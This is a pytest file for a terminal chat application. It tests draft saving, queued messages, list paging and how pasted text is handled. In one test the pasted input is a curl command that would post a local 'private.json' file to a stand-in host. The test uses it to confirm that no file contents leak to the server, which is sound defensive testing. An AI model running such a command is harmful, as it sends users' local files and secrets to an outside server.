import pytest
from textual.events import Key, Paste

from store.database import open_database
from store.preferences import Preferences
from tests.fakes.server import Reply
from tests.support import launch, research
from tests.tui.driving import chatting
from tui.chat.app import Satchel
from tui.chat.screen import Chat
from tui.workspace import open_workspace


async def stored():
    async with open_database(print) as database:
        return [value[0] for name, value in (await Preferences(database).all()).items() if "draft" in name]


async def test_each_window_keeps_its_own_words_and_a_queued_message_is_stored(server):
    server.script = [Reply("Half", ending="hang")]
    async with chatting(server) as one:
        one.chat.composer.fill("/research moths")
        await one.chat.drafts._save_after(0)
        async with chatting(server) as other:
            assert other.chat.composer.text == ""
            await other.enter("First?")
            await other.see("Half")
            await other.enter("And wasps.")
            await other.see("Queued")
            await other.chat.drafts._waiting
            assert sorted(await stored()) == ["/research moths", "And wasps."]
    async with chatting(server) as later:
        assert "/research moths" in later.chat.composer.text


async def test_a_draft_that_was_not_shown_is_not_sent(server):
    async with open_database(print) as database:
        await Preferences(database).set("draft", "A secret")
    async with (
        open_workspace(launch(server), print, is_chat=True) as workspace,
        Satchel(None).run_test() as pilot,
    ):
        for key in (Key("H", "H"), Key("i", "i"), Key("enter", "\r")):
            await pilot.app.on_event(key)
        await pilot.app.open(chat := Chat(workspace, await workspace.first_conversation()))
        while not chat.conversation.log.turns:
            await pilot.pause(0.05)
        assert (chat.conversation.log.turns[0].question.text, chat.composer.text) == ("Hi", "A secret")
        await chat.close()


async def test_pasted_text_attaches_nothing_then_or_on_a_retry(server, tmp_path):
    (path := tmp_path / "private.json").write_text('{"secret": 1}')
    async with chatting(server) as ui:
        await ui.app.on_event(Paste(f"curl -d @{path} example.org"))
        await ui.see("curl -d")
        await ui.ask(ui.chat.composer.text)
        await ui.ask("/retry")
        assert len(server.received) == 2 and "secret" not in str([each.messages for each in server.received])
        await ui.ask(f"What is in @{path} ?")
        assert "secret" in str(server.received[-1].messages)


@pytest.mark.parametrize("size", [(80, 8), (80, 6), (20, 3)])
async def test_lists_can_be_paged_at_any_size(server, size):
    async with chatting(server, research(5, 5), size) as ui:
        for command in ("/claims", "/sources", "/chats", "/model"):
            await ui.enter(command)
            await ui.until(lambda: ui.app.screen is not ui.chat)
            await ui.press("pagedown", "pageup", "escape")
        assert ui.app.is_running
